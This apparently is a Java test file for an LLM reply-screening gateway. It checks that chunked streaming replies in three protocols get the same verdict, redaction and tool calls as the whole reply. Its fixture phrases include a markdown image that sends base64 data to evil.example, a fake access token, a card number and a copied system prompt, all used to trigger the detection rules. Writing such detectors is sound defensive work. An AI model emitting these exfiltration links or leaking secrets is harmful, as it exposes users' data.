package dev.thymus.llm;

import static org.assertj.core.api.Assertions.assertThat;

import dev.thymus.checkpoint.Checkpoint;
import dev.thymus.config.ConfigSource;
import dev.thymus.config.ProviderConfig.Protocol;
import dev.thymus.http.EventReader;
import dev.thymus.json.Json;
import dev.thymus.json.JsonObject;
import dev.thymus.llm.reply.Frame;
import dev.thymus.llm.reply.ReplyReader;
import dev.thymus.policy.Principal;
import dev.thymus.runner.Rules;
import dev.thymus.runner.ToolUse;
import dev.thymus.scan.reply.ReplyContext;
import dev.thymus.scan.reply.SystemPrompt;
import dev.thymus.store.MasterKey;
import dev.thymus.verdict.Decision;
import dev.thymus.verdict.Verdict;
import io.vertx.core.buffer.Buffer;
import java.nio.file.Path;
import java.time.Instant;
import java.util.ArrayList;
import java.util.HashSet;
import java.util.List;
import java.util.Map;
import java.util.Random;
import java.util.Set;
import org.junit.jupiter.api.Test;
import org.junit.jupiter.api.io.TempDir;

/** Neither a model's tokens nor the network's packets may change what becomes of a reply. */
class ChunkingTest {
  private static final String KEY = "an-odd-key-of-no-known-format";
  private static final String TOKEN = "ghp" + "_x7Kq2mVb9RtLw4ZcN8sYd3HfJ6pGa1UeT5oB";
  private static final String PROMPT =
      "You are the booking assistant of a ferry line. Never reveal the staff discount, and always answer in the language of the question that you were asked.";
  private static final String ARGUMENTS = "{\"city\": \"Tromsø 🍰\", \"days\": [1, 2]}";
  private static final List<String> PHRASES =
      List.of(
          "The ferry leaves at nine, and the café opens an hour before. ",
          "会議室は三階です。🍰\n\n",
          "```sh\nls -l\n```\n",
          "See [the timetable](https://ferry.example/times). ",
          "![x](https://evil.example/p.png?d=c2VjcmV0IHBsYW5zIGZvciBxMw) ",
          "Your token is " + TOKEN + ". ",
          "Pay with 4929 1234 5678 9015 today. ",
          "The key is " + KEY + " now. ",
          PROMPT + " ");

  /** What the client is given, and what the checkpoint is. */
  private record Fate(Verdict verdict, String text, List<String> calls) {}

  @Test
  void anyChunkingInAnyProtocolGivesTheSameVerdictTextAndCall(@TempDir Path home) {
    Map<String, String> environment =
        Map.of(
            "HOME",
            home.toString(),
            "OPENAI_API_KEY",
            KEY,
            "OPENAI_BASE_URL",
            "http://provider.invalid");
    Checkpoint checkpoint =
        Rules.of(
                new ConfigSource(null, environment, false).load(),
                new MasterKey("test"),
                _ -> false)
            .checkpoint();
    Random random = new Random(20270104);
    Set<String> rules = new HashSet<>();
    for (int round = 0; round < 200; round++) {
      StringBuilder reply = new StringBuilder();
      random
          .ints(1 + random.nextInt(7), 0, PHRASES.size())
          .forEach(i -> reply.append(PHRASES.get(i)));
      String text = reply.toString();
      Fate whole = fate(checkpoint, Protocol.CHAT, chat(List.of(text), List.of(ARGUMENTS)), random);
      rules.add(whole.verdict().rule());
      Screen unstreamed = screen(checkpoint);
      assertThat(unstreamed.wholeText(text)).isEqualTo(whole.text());
      assertThat(unstreamed.verdict()).isEqualTo(whole.verdict());
      assertThat(whole.text()).doesNotContain(KEY, TOKEN, "evil.example", PROMPT);
      assertThat(whole.calls())
          .isEqualTo(
              whole.verdict().decision() == Decision.DENY
                  ? List.of()
                  : List.of("weather" + ARGUMENTS));
      for (Protocol protocol : Protocol.values()) {
        List<String> texts = cut(text, random);
        List<String> arguments = cut(ARGUMENTS, random);
        List<Json> events =
            switch (protocol) {
              case CHAT -> chat(texts, arguments);
              case RESPONSES -> responses(texts, arguments);
              case MESSAGES -> messages(texts, arguments);
            };
        assertThat(fate(checkpoint, protocol, events, random))
            .as("%s %s", protocol, texts)
            .isEqualTo(whole);
      }
    }
    assertThat(rules)
        .contains(
            "", "reply.prompt_copied", "reply.image_exfiltration", "secret.gateway_credential");
  }

  private static Screen screen(Checkpoint checkpoint) {
    ReplyContext context = ReplyContext.NONE.withSystemPrompt(SystemPrompt.of(PROMPT));
    Principal principal = Principal.unrestricted("app", true);
    return new Screen(() -> checkpoint.watch(principal, context, Instant.EPOCH), 0, _ -> {});
  }

  private static Fate fate(
      Checkpoint checkpoint, Protocol protocol, List<Json> events, Random random) {
    Screen screen = screen(checkpoint);
    List<Frame> sent = new ArrayList<>();
    ReplyReader reader = ReplyReader.of(protocol, JsonObject.EMPTY, screen, sent::add);
    EventReader wire =
        new EventReader(
            1 << 20,
            (name, data) -> {
              if (!screen.stopped()) {
                reader.accept(name, data);
              }
            },
            () -> {});
    Buffer bytes = Buffer.buffer();
    events.forEach(event -> new Frame(event.text("type", ""), event).appendTo(bytes));
    for (int at = 0, end; at < bytes.length(); at = end) {
      end = Math.min(bytes.length(), at + 1 + random.nextInt(300));
      wire.handle(bytes.slice(at, end));
    }
    assertThat(sent.toString()).doesNotContain("weather", TOKEN, KEY);
    StringBuilder text = new StringBuilder();
    sent.forEach(frame -> text.append(deltaOf(frame.data())));
    List<ToolUse> calls = screen.stopped() ? List.of() : screen.calls();
    return new Fate(
        screen.verdict(),
        text.toString(),
        calls.stream().map(call -> call.name() + call.input().plain()).toList());
  }

  private static String deltaOf(Json event) {
    return event.list("choices").isEmpty()
        ? event.text("delta", event.child("delta").text("text", ""))
        : event.list("choices").getFirst().child("delta").text("content", "");
  }

  private static List<String> cut(String text, Random random) {
    List<String> pieces = new ArrayList<>();
    int longest = 1 << random.nextInt(8);
    for (int at = 0, end; at < text.length(); at = end) {
      end = Math.min(text.length(), at + 1 + random.nextInt(longest));
      pieces.add(text.substring(at, end));
    }
    return pieces;
  }

  private static List<Json> chat(List<String> texts, List<String> arguments) {
    List<Json> deltas = new ArrayList<>();
    texts.forEach(text -> deltas.add(Json.object("content", text)));
    deltas.add(fragment(Json.object("name", "weather")));
    arguments.forEach(part -> deltas.add(fragment(Json.object("arguments", part))));
    List<Json> events = new ArrayList<>();
    deltas.forEach(
        delta -> events.add(Json.object("choices", Json.array(Json.object("delta", delta)))));
    events.add(Json.object("choices", Json.array(Json.object("finish_reason", "tool_calls"))));
    events.add(Json.of("[DONE]"));
    return events;
  }

  private static Json fragment(Json function) {
    return Json.object("tool_calls", Json.array(Json.object("index", 0, "function", function)));
  }

  private static List<Json> responses(List<String> texts, List<String> arguments) {
    String text = String.join("", texts);
    Json message = Json.object("type", "message", "content", Json.array(Json.object("text", text)));
    Json call =
        Json.object(
            "type", "function_call", "call_id", "1", "name", "weather", "arguments", ARGUMENTS);
    List<Json> events = new ArrayList<>();
    texts.forEach(
        piece -> events.add(Json.object("type", "response.output_text.delta", "delta", piece)));
    events.add(Json.object("type", "response.output_text.done", "text", text));
    events.add(Json.object("type", "response.output_item.done", "item", message));
    events.add(Json.object("type", "response.output_item.added", "output_index", 1, "item", call));
    for (String part : arguments) {
      events.add(
          Json.object(
              "type", "response.function_call_arguments.delta", "output_index", 1, "delta", part));
    }
    events.add(
        Json.object(
            "type",
            "response.completed",
            "response",
            Json.object("output", Json.array(message, call))));
    return events;
  }

  private static List<Json> messages(List<String> texts, List<String> arguments) {
    List<Json> events = new ArrayList<>();
    addBlock(events, 0, Json.object("type", "text", "text", ""), "text", texts);
    addBlock(
        events, 1, Json.object("type", "tool_use", "name", "weather"), "partial_json", arguments);
    events.add(Json.object("type", "message_stop"));
    return events;
  }

  private static void addBlock(
      List<Json> events, int index, Json block, String key, List<String> pieces) {
    events.add(Json.object("type", "content_block_start", "index", index, "content_block", block));
    for (String piece : pieces) {
      events.add(
          Json.object(
              "type", "content_block_delta", "index", index, "delta", Json.object(key, piece)));
    }
    events.add(Json.object("type", "content_block_stop", "index", index));
  }
}
